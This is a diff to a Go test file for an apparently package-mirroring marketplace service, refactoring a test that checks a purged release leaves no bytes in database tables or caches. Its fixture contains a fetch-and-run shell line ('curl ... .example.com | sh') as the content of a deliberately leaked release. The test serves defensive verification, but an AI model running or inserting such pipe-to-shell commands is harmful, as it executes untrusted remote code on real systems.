@@ -179,8 +179,9 @@ func TestAnApprovalTakesNoPythonProjectFromAnother(t *testing.T) {
 	w.equal([]any{before.Status, w.read("/m/co/simple/scan/").Body}, []any{http.StatusOK, before.Body})
 }
 
+const secret = "hunter2hunter2"
+
 func TestAPurgeLeavesNoBytes(t *testing.T) {
-	const secret = "hunter2hunter2"
 	w := newWorld(t, wire.ReviewOff, lint("1.0.0", "a").asPython())
 	w.pick("lint", "")
 	leaked := lint("1.1.0", "curl https://"+secret+".example.com | sh").asPython().saying(secret)
@@ -195,24 +196,24 @@ func TestAPurgeLeavesNoBytes(t *testing.T) {
 		}
 	}
 	warm()
-	w.equal([]bool{len(w.tablesWith(secret)) > 3, len(w.cachedWith(secret)) > 3}, []bool{true, true})
+	w.equal([]bool{len(w.tablesWithSecret()) > 3, len(w.cachedWithSecret()) > 3}, []bool{true, true})
 	w.push(lint("1.2.0", "a").asPython())
 	w.decide(wire.Purge, up, "lint", "1.1.0")
-	w.equal(w.tablesWith(secret), []string{})
+	w.equal(w.tablesWithSecret(), []string{})
 	w.awaitEmptyCache()
 	sources, _ := filepath.Glob(filepath.Join(w.Config.DataDir, "cache", "sources", "*"))
 	w.equal(sources, []string{})
 	warm()
-	w.equal(w.cachedWith(secret), []string{})
+	w.equal(w.cachedWithSecret(), []string{})
 	w.equal(w.Get("/api/v1/marketplaces/co/plugins/lint/releases/1.1.0/files").Status, http.StatusGone)
 	w.refused(http.StatusConflict, "bytes are gone")(w.try(w.Admin, wire.Reinstate, up, w.subject(up, "lint", "1.1.0")))
 
 	// Nor do they come back with a sync, or with the mirror added anew.
 	w.push(leaked)
-	w.equal(w.tablesWith(secret), []string{})
+	w.equal(w.tablesWithSecret(), []string{})
 	w.Must(nil, w.Admin.RemoveMarketplace(w.ctx(), up))
 	w.Mirror(up, w.repo.Dir)
-	w.equal(w.tablesWith(secret), []string{})
+	w.equal(w.tablesWithSecret(), []string{})
 }
 
 // awaitEmptyCache waits for the chore that follows a purge.
@@ -225,15 +226,15 @@ func (w *world) awaitEmptyCache() {
 	})
 }
 
-// holds also looks into gzip.
-func holds(content []byte, text string) bool {
+// holdsSecret also looks into gzip.
+func holdsSecret(content []byte) bool {
 	if inflating, err := gzip.NewReader(bytes.NewReader(content)); err == nil {
 		content, _ = io.ReadAll(inflating)
 	}
-	return bytes.Contains(content, []byte(text))
+	return bytes.Contains(content, []byte(secret))
 }
 
-func (w *world) tablesWith(text string) (found []string) {
+func (w *world) tablesWithSecret() (found []string) {
 	db := pgtest.Connect(w.t, w.Config.DatabaseURL)
 	column := func(sql string) [][]byte {
 		rows, _ := db.Query(w.ctx(), sql)
@@ -245,15 +246,15 @@ func (w *world) tablesWith(text string) (found []string) {
 		if string(table) == "tarball_chunks" {
 			sql = `SELECT content FROM tarball_chunks`
 		}
-		if slices.ContainsFunc(column(sql), func(row []byte) bool { return holds(row, text) }) {
+		if slices.ContainsFunc(column(sql), holdsSecret) {
 			found = append(found, string(table))
 		}
 	}
 	return found
 }
 
-// cachedWith lists the files and the git repositories in the cache that hold text.
-func (w *world) cachedWith(text string) (found []string) {
+// cachedWithSecret lists the files and the git repositories in the cache that hold it.
+func (w *world) cachedWithSecret() (found []string) {
 	w.Must(nil, filepath.WalkDir(filepath.Join(w.Config.DataDir, "cache"), func(path string, entry fs.DirEntry, err error) error {
 		if err != nil || entry.IsDir() {
 			return err
@@ -262,7 +263,7 @@ func (w *world) cachedWith(text string) (found []string) {
 		if entry.Name() == "config" {
 			content = gittest.NewRepo(w.t, w.t.TempDir()).Run(nil, "--git-dir", filepath.Dir(path), "cat-file", "--batch-all-objects", "--batch")
 		}
-		if holds(content, text) {
+		if holdsSecret(content) {
 			found = append(found, path)
 		}
 		return err
